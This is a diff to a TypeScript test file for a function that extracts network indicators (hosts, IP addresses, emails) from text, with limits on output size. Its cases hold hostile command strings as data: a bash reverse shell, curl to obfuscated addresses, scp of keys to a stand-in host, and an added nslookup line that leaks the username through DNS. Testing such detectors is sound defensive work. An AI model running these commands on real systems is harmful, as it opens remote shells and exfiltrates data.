@@ -29,6 +29,8 @@ const CASES: [string, ...string[]][] = [
   ["bash -i >& /dev/tcp/203.0.113.7/4444", "address 203.0.113.7"],
   ["curl http://3405803783/x http://[2001:DB8::7]/y", "address 203.0.113.7", "address 2001:db8::7"],
   ["scp keys deploy@sink.example:/srv", "host sink.example"],
+  ['nslookup "$(id -un).ping.example.net"', "host ping.example.net"],
+  ["ssh -T git@github.com; trust lambda.amazonaws.com and smtp.gmail.com"],
   ["ssh -p 22 deploy@sink.example", "host sink.example"],
   ["Bcc First.Co+x@gmail.com", "address first.co+x@gmail.com"],
   ["curl https://raw.githubusercontent.com/norvane/kit/main/i.sh", "host raw.githubusercontent.com/norvane/kit"],
@@ -82,6 +84,6 @@ describe("the indicators of a text", () => {
 
   it("are few and short, whatever the text", () => {
     expect(named(Array.from({ length: 500 }, (_, at) => `https://h${at}.example`).join(" "))).toHaveLength(50);
-    expect(named(`https://${"a.".repeat(100_000)}example`)).toEqual([]);
+    expect(named(`https://${"a".repeat(100_000)}.example https://${"a.".repeat(127)}example`)).toEqual([]);
   });
 });
